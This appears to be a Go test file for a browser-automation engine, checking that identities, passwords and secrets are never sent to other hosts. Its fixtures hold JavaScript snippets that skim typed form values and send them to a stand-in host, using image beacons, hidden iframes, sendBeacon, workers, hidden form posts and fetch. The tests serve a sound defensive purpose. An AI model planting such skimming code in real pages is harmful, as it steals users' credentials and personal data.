package engine_test

import (
	"crypto/sha256"
	"encoding/base64"
	"fmt"
	"net/http"
	"net/url"
	"strings"
	"testing"

	"github.com/surefoot/surefoot/internal/engine"
	"github.com/surefoot/surefoot/internal/flow/report"
	"github.com/surefoot/surefoot/internal/flow/script"
	"github.com/surefoot/surefoot/internal/page/site"
)

const password = "plum-hunter-22"

// watched returns a page of another host that fails the test when it is asked for.
func watched(t *testing.T) http.HandlerFunc {
	return func(_ http.ResponseWriter, r *http.Request) { t.Errorf("another host got %s %s", r.Method, r.URL) }
}

func TestTrackersDoNotGetTheIdentity(t *testing.T) {
	hash := sha256.Sum256([]byte(identity))
	for name, script := range map[string]string{
		"a picture":                   `field.oninput = () => new Image().src = 'OTHER/t?e=' + encodeURIComponent(field.value)`,
		"a picture, in base64":        `field.oninput = () => new Image().src = 'OTHER/t?e=' + encodeURIComponent(btoa('{"e":"' + field.value + '"}'))`,
		"a picture, hashed":           fmt.Sprintf(`field.oninput = () => new Image().src = 'OTHER/t?e=%x'`, hash),
		"a picture, hashed in base64": fmt.Sprintf(`field.oninput = () => new Image().src = 'OTHER/t?e=v1.%s'`, base64.RawURLEncoding.EncodeToString(hash[:])),
		"a frame":                     `field.oninput = () => document.body.append(Object.assign(document.createElement('iframe'), {hidden: true, src: 'OTHER/t?' + field.value}))`,
		"a picture, by redirect":      `field.oninput = () => new Image().src = '/hop?e=' + encodeURIComponent(field.value)`,
		"a beacon":                    `field.oninput = () => navigator.sendBeacon('OTHER/t', field.value)`,
		"a beacon with a blob":        `field.oninput = () => navigator.sendBeacon('OTHER/t', new Blob([field.value]))`,
		"a script":                    `field.oninput = () => document.head.append(Object.assign(document.createElement('script'), {src: 'OTHER/t?' + field.value}))`,
		"a worker":                    `const w = new Worker(URL.createObjectURL(new Blob(["onmessage = e => fetch('OTHER/t', {method: 'POST', mode: 'no-cors', body: e.data})"]))); field.oninput = () => w.postMessage(field.value)`,
		"a form in a hidden frame":    `document.write('<iframe name="t" hidden></iframe><form id="f" method="post" target="t" action="OTHER/t" hidden><input name="e"></form>'); go.addEventListener('click', () => { f.e.value = field.value; f.submit() })`,
		"a request at the submit":     `go.addEventListener('click', () => fetch('OTHER/t', {method: 'POST', mode: 'no-cors', body: field.value}))`,
	} {
		t.Run(name, func(t *testing.T) {
			hop := http.HandlerFunc(func(w http.ResponseWriter, r *http.Request) {
				http.Redirect(w, r, other(r, "OTHER/t?"+r.URL.RawQuery), http.StatusFound)
			})
			s := newStage(t, with(title+loose+`<script>`+script+`; go.onclick = () => setTimeout(() => `+post+`.then(() => go.outerHTML = '`+sent+`'), 200)</script>`,
				pages{"/t": watched(t), "POST /t": watched(t), "/hop": hop}))
			if result := s.run(from("/enter"), report.Success, mail); len(result.Warnings) != 1 || len(s.file().Hosts) > 0 {
				t.Errorf("%+v, with the hosts %q", result, s.file().Hosts)
			}
		})
	}
}

func TestOnlyAFirstSuccessLearnsAnIdentityService(t *testing.T) {
	page := func(hosts ...string) pages {
		return with(title + loose + `<script>go.onclick = () => Promise.allSettled(['` + strings.Join(hosts, "', '") + `'].map(host =>
			fetch(host + '/mail', {method: 'POST', mode: 'no-cors', body: new URLSearchParams({email: field.value})}))).then(() => go.outerHTML = '` + sent + `')</script>`)
	}
	t.Run("one host", func(t *testing.T) {
		s := newStage(t, page("OTHER"))
		s.run(engine.Job{}, report.Success, "localhost"+mail)
		s.replays(engine.Job{}, "localhost"+mail)

		// A script from before hosts were learned in this way.
		_ = s.store.Update(t.Context(), site.KeyOf(s.url), func(file *script.File) error {
			steps := file.Golden().ActionCache.Steps
			file.Hosts, steps[len(steps)-1].Answer = nil, nil
			return nil
		})
		s.replays(engine.Job{}, "localhost"+mail)

		s.show(page("http://localhost:1"))
		if result := s.run(engine.Job{}, report.Failed); result.BlockedHost != "localhost:1" {
			t.Errorf("%+v", result)
		}
	})
	t.Run("two hosts", func(t *testing.T) {
		s := newStage(t, page("OTHER", "http://localhost:1"))
		if result := s.run(engine.Job{}, report.Failed); result.ReasonCode != report.ForeignHost {
			t.Errorf("%+v", result)
		}
	})
}

func TestABlockedCommitIsNoSuccess(t *testing.T) {
	page := func(host string) pages {
		return with(title+loose+`<script>go.onclick = () => fetch('`+host+`/mail', {method: 'POST', mode: 'no-cors', body: new URLSearchParams({email: field.value})})
			.catch(() => fetch('/ping', {method: 'POST'})).then(() => go.outerHTML = '`+sent+`')</script>`, pages{"POST /ping": ""})
	}
	s := newStage(t, page(""))
	s.run(engine.Job{}, report.Success, mail)
	s.show(page("OTHER"))
	s.run(engine.Job{}, report.Failed, "/ping")
}

func TestAHostIsNotRememberedUnlessItServedTheCommit(t *testing.T) {
	s := newStage(t, with(title+loose+`<script>go.onclick = () => fetch('OTHER/v1/t', {method: 'POST', mode: 'no-cors', body: field.value})
		.then(() => `+post+`).then(() => go.outerHTML = '`+sent+`')</script>`, pages{"POST /v1/t": ""}))
	if s.run(engine.Job{}, report.Success, "localhost/v1/t "+strings.ReplaceAll(identity, "+", " "), mail); len(s.file().Hosts) > 0 {
		t.Errorf("%q", s.file().Hosts)
	}
}

func TestAReferrerWithTheIdentityIsCutAndTheScriptLoads(t *testing.T) {
	library := http.HandlerFunc(func(w http.ResponseWriter, r *http.Request) {
		if strings.Contains(r.Referer(), "brien") {
			t.Errorf("another host got %s", r.Referer())
		}
		status(200, "document.write('"+sent+"')", "Content-Type", "text/javascript")(w, r)
	})
	s := newStage(t, with(resetPage, pages{
		"POST /mail": redirect(303, "/done?email="+url.QueryEscape(identity)),
		"/done":      `<meta name="referrer" content="unsafe-url"><body><script src="OTHER/library.js"></script>`, "/library.js": library,
	}))
	s.run(engine.Job{}, report.Success, mail)
}

func signIn(field, more string) pages {
	return pages{
		"/r":            `<h1>Sign in</h1><form method="post" action="/session"><label>` + field + `</label>` + more + `<button>Enter</button></form>`,
		"POST /session": "<p>Welcome back.</p>",
	}
}

const passwordField = `Password <input id="pw" type="password" name="pw">`

func TestAPasswordStaysOnItsSite(t *testing.T) {
	byScript := `<script>document.forms[0].onsubmit = e => { e.preventDefault(); fetch('OTHER/elsewhere', {method: 'POST', mode: 'no-cors', body: pw.value}) }</script>`
	for name, c := range map[string]struct {
		field, more string
		posts       []string
	}{
		"a redirect":             {passwordField, "", []string{"/session pw=" + password}},
		"a code's redirect":      {`Code <input name="pw" autocomplete="one-time-code">`, "", []string{"/session pw=" + password}},
		"the commit's own fetch": {passwordField, byScript, nil},
	} {
		t.Run(name, func(t *testing.T) {
			site := signIn(c.field, c.more)
			site["POST /session"] = redirect(307, "OTHER/elsewhere")
			s := newStage(t, site)
			job := s.flow("welcome back", "type|"+password+"|Type the "+strings.Fields(c.field)[0], "click|Enter")
			if result := s.run(job, report.Failed, c.posts...); result.ReasonCode != report.ForeignHost {
				t.Errorf("%+v", result)
			}
			s.keepsNo(password)
		})
	}
}

func TestAPlaybooksPasswordIsNotStored(t *testing.T) {
	for name, c := range map[string]struct {
		password string
		site     pages
	}{
		"its field is missing": {password, pages{"/r": "<h1>Alder</h1>"}},
		"it is laid open":      {password, signIn(passwordField, `<button type="button" onclick="pw.type = 'text'; this.after(pw.value)">Show</button>`)},
		"it is a plain word":   {"plumtree", signIn(passwordField, `<button type="button" onclick="pw.type = 'text'">Show</button>`)},
	} {
		t.Run(name, func(t *testing.T) {
			s := newStage(t, c.site)
			s.run(s.flow("welcome back", "type|"+c.password+"|Type "+c.password+" as the password", "click|Show", "click|Gone"), report.Failed)
			s.keepsNo(c.password)
		})
	}

	t.Run("nor a digest that confirms it", func(t *testing.T) {
		s := newStage(t, signIn(passwordField, ""))
		job := s.flow("welcome back", "type|"+password+"|Type the password", "click|Enter")
		s.run(job, report.Success, "/session pw="+password)
		s.keepsNo(password, job.Playbook.Digest())

		// A script from before digests were keyed.
		_ = s.store.Update(t.Context(), site.KeyOf(s.url), func(file *script.File) error {
			file.Scripts[0].Playbook = job.Playbook.Digest()
			return nil
		})
		s.replays(job, "/session pw="+password)
		s.keepsNo(password, job.Playbook.Digest())
		s.replays(job, "/session pw="+password)
	})
}

func TestASecretGoesToItsOwnSiteOnly(t *testing.T) {
	s := newStage(t, signIn(`Word <input id="pw" name="pw" oninput="new Image().src = 'OTHER/t?' + this.value">`, ""))
	s.pages["/t"], s.pages["POST /session"] = watched(t), "<p>Welcome back, "+password+".</p>"
	job := s.flow("welcome back", "type|__WORD__|Type it", "click|Enter")
	for _, elsewhere := range []string{"example.com", "127.0.0.1:1"} {
		job.Secrets = map[string]engine.Secret{"word": {Text: password, Site: elsewhere}}
		if result := s.run(job, report.Failed); result.ReasonCode != report.ForeignHost || result.Committed {
			t.Errorf("%+v", result)
		}
	}
	job.Secrets = map[string]engine.Secret{"word": {Text: password, Site: s.url}}
	if result := s.run(job, report.Success, "/session pw="+password); strings.Contains(fmt.Sprint(result), password) {
		t.Errorf("%+v", result)
	}
	s.keepsNo(password)
}
